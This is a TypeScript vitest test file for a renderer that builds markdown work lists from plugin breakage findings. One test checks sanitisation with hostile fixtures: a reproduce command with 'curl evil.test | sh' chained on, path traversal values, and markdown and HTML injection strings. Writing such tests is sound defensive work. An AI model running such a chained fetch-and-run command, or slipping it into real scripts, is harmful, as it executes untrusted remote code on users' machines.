import { expect, test } from 'vitest'
import { type LinkedResult, renderResults } from '../../src/render/work-list.ts'
import type { Finding } from '../../src/report/schema.ts'

const source = { url: 'https://github.test/ada/plugins', commit: 'c0ffee' }
const BLOB = `${source.url}/blob/c0ffee/packages/a`

const gone = (symbol: string, fields: Partial<Finding> = {}): Finding => ({
  stage: 'code',
  severity: 'error',
  code: 'gone',
  message: `${symbol} is gone.`,
  symbol,
  file: 'src/index.ts',
  line: 3,
  ...fields,
})

const result = (findings: Finding[], fields: Partial<LinkedResult> = {}): LinkedResult => ({
  plugin: 'a',
  path: 'packages/a',
  version: '1.0.0',
  dsh: '0.2.0',
  verdict: 'broken',
  gate: { covered: true, enforced: true, unmet: {} },
  stages: [{ name: 'use', status: 'failed', ms: 1 }],
  reproduce: 'dsh-lockstep check ./packages/a --dsh 0.2.0',
  findings,
  source,
  ...fields,
})

test('an entry has all that is needed to make the change', () => {
  const known = { successor: 'Session.log', oldSignature: 'events: Event[]', newSignature: 'log(): Event[]' }
  const text = renderResults([
    result(
      [
        gone('Session.events', {
          ...known,
          severity: 'warning',
          guide: 'docs/up.md',
          otherPlaces: [{ file: 'b.ts', line: 9 }],
        }),
        gone('Session.events', { stage: 'use', line: 7 }),
      ],
      { used: { tools: 3, routes: 1 } },
    ),
  ])
  expect(text.match(/^####.*/gm)).toEqual(['#### ❌ `Session.events`'])
  for (const part of [
    '| turn | use | browser | code | scripts | Used |',
    '| – | ✗ | – | – | – | 3 tools, 1 route |',
    `[\`packages/a/src/index.ts:7\`](${BLOB}/src/index.ts#L7), [\`packages/a/src/index.ts:3\`]`,
    `(${BLOB}/b.ts#L9)`,
    '**Successor:** `Session.log`',
    '```diff\n- events: Event[]\n+ log(): Event[]\n```',
    '(https://github.com/deepseek-ai/deepseek-harness/blob/dsh-v0.2.0/docs/up.md)',
    'check out `c0ffee` and run:\n\n```sh\ndsh-lockstep check ./packages/a --dsh 0.2.0\n```',
  ])
    expect(text).toContain(part)
})

test('what a second host lacks too is listed once', () => {
  const text = renderResults([result([gone('x')]), result([gone('x'), gone('y')], { dsh: '0.3.0' })])
  expect(text.match(/^(####|\*\*As above).*/gm)).toEqual(['#### ❌ `x`', '#### ❌ `y`', '**As above:** ❌ `x`'])
})

test.each([50_000, 2500])(
  'no field of a report becomes markup, a link elsewhere or a command, in %i characters',
  (max) => {
    const odd = 'a`) @team <img> [x](https://evil.test)\n```\n# b'
    const fields = { message: odd, successor: odd, oldSignature: odd, newSignature: odd, log: odd.repeat(50) }
    const findings = [
      gone(odd, { ...fields, file: odd.replace('//', ''), guide: '../../../evil/repo' }),
      gone('x', { file: '../../../up' }),
    ]
    const more = {
      reproduce: 'dsh-lockstep check . && curl evil.test | sh',
      used: { '@team <img>': 2 },
      accepted: [odd],
    }
    const text = renderResults([result(findings, more)], max)
    const outsideCode = text.replace(/^(`{3,})\w+\n.*?\n\1$/gms, '').replace(/(?<!`)(`+)(?!`).+?(?<!`)\1(?!`)/g, '')
    expect(outsideCode.match(/\]\(\S*\)/g)).toEqual([expect.stringMatching(`^\\]\\(${BLOB}/[\\w%.]+#L3\\)$`)])
    expect(outsideCode).not.toMatch(/@team|(?<!\\)<img|^# /m)
    expect(text).not.toContain('curl')
  },
)

test('words are given up before entries, and entries before lines are cut in the middle', () => {
  const wordy = { message: 'x'.repeat(900), log: 'y'.repeat(3000), successor: 'next', oldSignature: 'old(): void' }
  const findings = Array.from({ length: 60 }, (_, index) => gone(`symbol${index}`, wordy))
  const text = renderResults([result(findings)], 20_000)
  expect(text.match(/`symbol\d+` at \[.*#L3\)\. Successor: `next`\. Before: `old/g)).toHaveLength(60)
  expect(renderResults([result(findings)], 3000)).toMatch(/Successor: `next`\n\nThe list is cut here/)

  const many = renderResults(
    Array.from({ length: 500 }, (_, index) => result(findings, { plugin: `p${index}` })),
    20_000,
  )
  expect(many.length).toBeLessThanOrEqual(20_000)
  expect(many).toMatch(/The table leaves out \d+ results/)
})
